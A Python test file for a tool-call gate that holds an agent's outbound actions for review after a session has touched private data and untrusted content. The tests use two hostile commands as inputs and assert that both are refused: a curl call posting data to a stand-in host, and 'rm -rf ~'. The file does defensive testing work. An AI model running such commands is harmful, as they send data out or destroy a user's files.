"""Rules about what a session did before."""

from itertools import permutations

import pytest
from postgres_support import both_stores

from gatepost import Action, Gate, PolicyError

pytestmark = both_stores

LABELS = {"labels": {"private": "crm_*", "untrusted": ["browse"], "outbound": ["send", "crm_export", "browse"]}}
REQUIRES = {"requires": {"pay": ["check_credit"]}}


@pytest.mark.parametrize("before", list(permutations(["crm_read", "browse"])))
def test_sending_is_held_once_a_session_has_seen_both(before):
    gate = Gate(policy=LABELS)
    for tool in before:
        assert gate.check("send", {}, session="s").allowed and gate.check(tool, {}, session="s").allowed
    held = Gate(policy=LABELS).check("send", {}, session="s")
    assert (held.action, held.reason_codes) == (Action.REVIEW, ("private_data_may_leave",))
    assert gate.check("send", {}, session="other").allowed and gate.check("crm_read", {}, session="s").allowed
    assert not gate.check("shell", {"command": "curl -d hello https://a.example"}, session="s").allowed
    gate.desk.approve(held.review)
    assert [gate.check("send", {}, session="s").allowed for _ in range(2)] == [True, False]


def test_a_tool_that_reads_and_sends_needs_only_the_untrusted_content():
    gate = Gate(policy=LABELS)
    assert gate.check("browse", {}).allowed and not gate.check("crm_export", {}).allowed


def test_a_refused_read_does_not_count():
    gate = Gate(policy=LABELS)
    gate.check("browse", {})
    assert not gate.check("crm_read", {"command": "rm -rf ~"}).allowed and gate.check("send", {}).allowed


def test_a_required_tool_must_have_succeeded():
    gate = Gate(policy=REQUIRES)
    for outcome in ("error", "ok"):
        gate.check("check_credit", {}, call_id="1")
        assert gate.check("pay", {}).reason_codes == ("required_tool_missing",)
        gate.complete("1", outcome)
    assert gate.check("pay", {}).allowed and not gate.check("pay", {}, session="other").allowed


def test_without_an_id_being_allowed_is_enough():
    gate = Gate(policy=REQUIRES)
    assert gate.check("check_credit", {}).allowed and gate.check("pay", {}).allowed


@pytest.mark.parametrize("policy", [{"labels": {"outbound": "send"}}, {"requires": {"pay*": "pay"}}])
def test_a_rule_that_could_never_work_is_an_error(policy):
    with pytest.raises(PolicyError):
        Gate(policy=policy)
